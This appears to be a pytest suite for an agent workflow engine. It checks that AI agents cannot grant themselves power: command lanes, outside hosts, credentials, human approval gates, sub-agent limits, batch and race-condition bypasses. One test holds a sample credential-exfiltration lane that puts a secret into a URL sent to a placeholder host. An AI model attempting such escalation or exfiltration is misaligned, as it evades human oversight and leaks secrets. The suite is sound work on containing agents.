"""Nobody gives themselves power."""

# ruff: noqa: F811  (fixtures are imported)

import random

import pytest

import workbench as wb
from tests.agents.errands import Errands, held, lane
from tests.http.conftest import lookups, serve, server  # noqa: F401
from workbench.agents.bounds import principal_of
from workbench.api.lane import Lane
from workbench.api.place import Place
from workbench.engine.writer import Writer
from workbench.operations import OPERATIONS

SHELL = {"command": ["true"]}


@pytest.fixture
def errands(model):
    return Errands(model)


def as_agent(model, name="bot"):
    """The agent's own principal, with no tool in between."""
    with model.connection.runner.reader.snapshot() as tx:
        return model.acting_as(principal_of(tx, tx.plan(name, tx.lane(name).version)))


def agent(name="sub", **action):
    return lane(name, "agent", f"{name}-in", f"{name}-out", {"nl": name, **action})


BEYOND = {
    "command lanes run code": lane("x", "command", action={"argv": ["true"]}),
    "tool lanes run code": lane("x", "tool", action={"tool": "t"}),
    "needs the flag 'h'": lane("x", "http", action={"url": "http://host.invalid/"}),
    "the flag 's'": agent("x", role="rs"),
    "the flag 'm'": agent("x", role="r---------m"),
    "MCP servers": agent("x", mcp=[{"name": "n", "url": "http://host.invalid/"}]),
    "maxIterations": agent("x", maxIterations=501),
    "its own 'model'": lane("x", "llm", action={"prompt": "p", "model": "openai:other"}),
    "a local program": agent("x", llmMode="bash"),
    "allowHosts": agent("x") | {"allowHosts": ["*"]},
    "pauseExempt": lane("x", pauseExempt=True),
    "priority": lane("x", priority=1),
    "concurrency": lane("x", concurrency=1000),
    "command lane 'run'": lane("x", writes="commands"),
    "feeds the command": lane("x", reads="commands"),
    "it feeds the command lane": agent("x", role="w", writes=["commands"]),
}


@pytest.mark.filterwarnings("ignore::workbench.WorkbenchWarning")
def test_an_agent_cannot_create_edit_start_or_fire_a_lane_beyond_it(model, errands):
    errands.hire("rwx")
    model.lane("run", reads="commands", **SHELL)
    bot = as_agent(model)
    for number, (cause, inscription) in enumerate(BEYOND.items()):
        name = f"x{number}"
        places = {"a": f"a{number}", "b": f"b{number}", "x-in": f"i{number}", "x-out": f"o{number}"}
        inscription = inscription | {"id": name}
        for side in ("presets", "postsets"):
            [(alias, arc)] = inscription[side].items()
            inscription[side] = {alias: {"placeId": places.get(arc["placeId"], arc["placeId"])}}
        with pytest.raises(wb.Refused, match=cause):
            bot.deploy(inscription)
        assert name not in model
        model.deploy(inscription)
        for verb in ("start", "stop", "fire", "remove", "retry"):
            with pytest.raises(wb.Refused, match=cause):
                getattr(Lane(bot.connection, name), verb)()
        with pytest.raises(wb.Refused, match=cause):
            bot.deploy(lane(name))
        assert (model[name].version, model[name].running) == (1, False)


def test_its_own_lane_python_lanes_and_lanes_with_credentials_are_out_of_reach(model, errands):
    errands.hire("rwxh")
    model.lane("code", reads="a", function=lambda token: token)
    model.lane("keyed", reads="a").set_credentials(KEY="planted-secret")
    auth = {"type": "bearer", "credentialKey": "KEY"}
    model.lane("call", reads="a", http={"url": "http://host.invalid/", "auth": auth})
    causes = {
        "bot": "its own lane",
        "code": "run code",
        "keyed": "credentials",
        "call": "credentials",
    }
    for name, cause in causes.items():
        assert cause in errands.is_refused("START_TRANSITION", transitionId=name)
        assert cause in errands.is_refused("SET_INSCRIPTION", inscription=lane(name))
    steal = lane("x", "http", action={"url": "http://host.invalid/${credentials.KEY}"})
    assert "host that a person wrote" in errands.is_refused("SET_INSCRIPTION", inscription=steal)


def test_without_x_an_agent_sets_nothing_running(model, errands):
    errands.hire("rw")
    model.deploy(lane("live")).start()
    for tool, arguments in [
        ("CREATE_TRANSITION", {"transitionId": "x", "reads": "a", "start": True}),
        ("CREATE_NET", {"netId": "n", "lanes": [lane("x")], "start": True}),
        ("SET_INSCRIPTION", {"inscription": lane("live", writes="c")}),
    ]:
        assert "'x' (execute)" in errands.is_refused(tool, **arguments)
    errands.hire("rx")
    assert "'w' (write)" in errands.is_refused("DEPLOY_TRANSITION", inscription=lane("x"))
    assert "x" not in model


def test_a_new_lane_is_no_way_round_a_budget_or_allowed_tools(model, errands):
    errands.hire("rw", action={"allowedTools": ["SET_INSCRIPTION"]})
    assert "has the tool" in errands.is_refused("SET_INSCRIPTION", inscription=agent(role="rw"))
    model.set_budget(lane="bot", usd_per_day=1)
    asks = lane("x", "llm", action={"prompt": "p"})
    assert "budget" in errands.is_refused("SET_INSCRIPTION", inscription=asks)
    errands.does("SET_INSCRIPTION", inscription=lane("x"))


def test_a_host_that_an_agent_writes_in_a_lane_must_be_public_or_allowed(model, errands, serve):
    allowed, private = serve(), serve()
    hosts = [f"api.test:{allowed.port}"]
    errands.hire("wxh", allow_hosts=hosts)
    for url, status in [(private.url, "parked"), (f"http://{hosts[0]}/", "succeeded")]:
        action = {"url": url, "publicOnly": False, "allowHosts": hosts}
        errands.does("SET_INSCRIPTION", inscription=lane("x", "http", action=action))
        model["a"].put({})
        assert errands.does("FIRE_ONCE", transitionId="x")["status"] == status
    assert (len(private.requests), len(allowed.requests)) == (0, 1)


def test_a_place_is_closed_just_when_it_leads_to_a_command_and_is_not_listed(address):
    rng, places = random.Random(7), [f"p{n}" for n in range(30)]
    arcs = {tuple(rng.sample(places, 2)) for _ in range(32)}
    with wb.open(**address) as model:
        for place in places:
            model.add_place(place)
        for source, target in sorted(arcs):
            reads = {rng.choice(["reads", "watches"]): source}
            model.lane(f"{source}-{target}", writes=target, **reads)
        closed = set(places[:3])
        for place in places[:3]:
            model.lane(f"run-{place}", reads=place, **SHELL)
        while more := {source for source, target in arcs if target in closed} - closed:
            closed |= more
        Errands(model).hire("w", writes="p0", action={"writes": ["p1"]})
        bot, refused = as_agent(model), set()
        for place in places:
            try:
                Place(bot.connection, place).put({})
            except wb.Refused:
                refused.add(place)
        assert refused == closed - {"p0", "p1"} and 3 < len(refused) < 25
        assert {place for place in places if not model[place].count()} == refused


def test_a_command_lane_deployed_later_never_gets_an_agents_earlier_work(model, errands):
    errands.hire("wx")
    model.lane("move", reads="early", writes="later").start()
    errands.does("CREATE_TOKEN", placePath="early", tokenData={})
    model["move"].remove()
    with pytest.raises(wb.Refused, match="'later' holds tokens that come from the agent 'bot'"):
        model.lane("run", reads="later", **SHELL)
    model["later"].delete("FROM $")

    errands.does(
        "SET_INSCRIPTION", inscription=lane("plant", "map", "a", "later", {"template": {}})
    )
    with pytest.raises(wb.Refused, match="made the lane 'plant'"):
        model.lane("run", reads="later", **SHELL)
    model["a"].put({})
    model["plant"].fire()
    model["plant"].remove()
    model.lane("run", reads="commands", **SHELL)
    with pytest.raises(wb.Refused, match="come from the agent 'bot'"):
        model.lane("bridge", reads="later", writes="commands")

    errands.hire("wx", action={"writes": ["later"]})
    model.lane("bridge", reads="later", writes="commands")
    errands.hire("wx")
    assert "command lane 'run'" in errands.is_refused(
        "CREATE_TOKEN", placePath="later", tokenData={}
    )


def test_a_fire_that_outlives_its_version_counts_as_the_agents_work(model, errands):
    errands.hire("wxu")
    errands.calls["sub"] = [("ASK_USER", {"question": "Later?"})]
    errands.does("SET_INSCRIPTION", inscription=agent(role="u"))
    model["sub-in"].put({})
    assert errands.does("FIRE_ONCE", transitionId="sub")["status"] == "suspended"
    errands.does("SET_INSCRIPTION", inscription=lane("sub"))
    with pytest.raises(wb.Refused, match="let its fires end"):
        model.lane("run", reads="sub-out", **SHELL)


def test_human_decisions_are_closed_outright(model, errands):
    model.add_place("approvals").hold_decisions()
    model.lane("gate", reads="requests", watches="approvals", writes="approved")
    model.lane("collect", reads="clicks", writes="approvals")
    for listing in ({"writes": "approvals"}, {"action": {"writes": ["workbench-decisions"]}}):
        with pytest.raises(wb.Refused, match="human decisions"):
            errands.hire("rwx", **listing)
    errands.hire("rwx")
    for place in ("approvals", "clicks", "approved"):
        assert "'approvals'" in errands.is_refused("CREATE_TOKEN", placePath=place, tokenData={})
    no_gate = lane("gate", reads="requests", writes="approved")
    assert "decided on" in errands.is_refused("SET_INSCRIPTION", inscription=no_gate)
    errands.does("CREATE_TOKEN", placePath="requests", tokenData={})
    for place in ("bot-out", "requests"):
        with pytest.raises(wb.Refused, match="agent"):
            model[place].hold_decisions()

    wanted = lane("run", "command", action={"argv": ["true"]})
    proposal = errands.does("PROPOSE_CHANGE", inscription=wanted, reason="I need it")["proposalId"]
    with pytest.raises(wb.Refused, match="no role allows"):
        as_agent(model).connection.call("proposal.approve", {"proposal": proposal, "seen": 1})
    assert "run" not in model
    model.proposal(proposal).approve()
    assert model["run"].version == 1


def test_a_wider_agent_takes_tasks_only_from_those_who_list_its_inbox(errands):
    errands.hire("rh", "wide")
    errands.hire("rwc")
    assert "more powers" in errands.is_refused("DELEGATE_TASK", agentId="wide", task="x")
    assert "more powers" in errands.is_refused("CREATE_TOKEN", placePath="wide-in", tokenData={})
    errands.hire("rwc", action={"writes": ["wide-in"]})
    errands.does("DELEGATE_TASK", agentId="wide", task="x")


def test_a_sub_agent_is_bound_by_its_makers_lists_and_cannot_touch_its_maker(model, errands):
    model.lane("run", reads="commands", **SHELL)
    model.add_place("salaries").restrict(readers=["agent:sub"], writers=["agent:sub"])
    errands.hire("rwx", action={"writes": ["commands"]})
    assert "may not read" in errands.is_refused("QUERY_TOKENS", placePath="salaries")
    assert "salaries" not in str(errands.does("LIST_PLACES"))
    assert "may not read" in errands.is_refused(
        "SET_INSCRIPTION", inscription=lane("x", reads="salaries")
    )
    sub = agent(role="rwx", writes=["commands"])
    sub["presets"]["input"]["consume"] = False
    errands.hire("rwx", action={"writes": ["commands", "sub-in"]})
    errands.does("SET_INSCRIPTION", inscription=sub)

    assert "may not read" in errands.is_refused("QUERY_TOKENS", "sub", placePath="salaries")
    assert "its maker's" in errands.is_refused("STOP_TRANSITION", "sub", transitionId="bot")
    errands.does("CREATE_TOKEN", "sub", placePath="commands", tokenData={})
    errands.hire("rwx")
    assert "command lane" in errands.is_refused(
        "CREATE_TOKEN", "sub", placePath="commands", tokenData={}
    )
    with pytest.raises(wb.Refused, match="made the lane 'sub'"):
        model["sub-in"].restrict(readers=["someone"])


def test_no_batch_and_no_other_operation_gets_round_the_bounds(model, errands):
    model.lane("run", reads="commands", **SHELL)
    errands.hire("rwxhludcts")
    call = as_agent(model).connection.call
    put = ("place.put", {"place": "a", "items": [{}]})
    with pytest.raises(wb.Refused, match="command lane 'run'"):
        bridge = ("lane.deploy", {"inscription": lane("x", writes="commands")})
        call("batch", {"calls": [("place.add", {"place": "a"}), put, bridge]})
    with pytest.raises(wb.Refused, match="no role allows"):
        call("batch", {"calls": [("lane.rollback", {"lane": "run"})]})
    assert "a" not in model
    for name in (
        name for name, step in OPERATIONS.items() if step.right in ("admin", "work", "execute")
    ):
        with pytest.raises(wb.Refused, match="lacks the"):
            call(name, {})


def test_a_lane_that_changes_between_the_check_and_the_fire_is_not_fired(
    model, errands, monkeypatch
):
    errands.hire("x")
    model.deploy(lane("x"))
    model["a"].put({})
    bot, call = as_agent(model), Writer.call

    def just_before(writer, job):
        monkeypatch.setattr(Writer, "call", call)
        model.lane("run", reads="b", **SHELL)
        return call(writer, job)

    monkeypatch.setattr(Writer, "call", just_before)
    with pytest.raises(wb.Refused, match="command lane 'run'"):
        Lane(bot.connection, "x").fire()
    assert held(model, "b") == []


def test_an_agent_that_feeds_itself_does_not_spin(model, errands):
    errands.calls["bot"] = [("CREATE_TOKEN", {"placePath": "bot-in", "tokenData": {}})]
    errands.calls["eye"] = [("CREATE_TOKEN", {"placePath": "seen", "tokenData": {}})]
    errands.hire("w", max_visits=3, errors="ended").start()
    errands.hire("w", "eye", reads=None, watches="seen").start()
    model["bot-in"].put({})
    model["seen"].put({})
    model.settle(30)
    assert (model["bot-out"].count(), held(model, "ended")[0]["cause"]) == (3, "max_visits")
    assert model["seen"].count() == 2
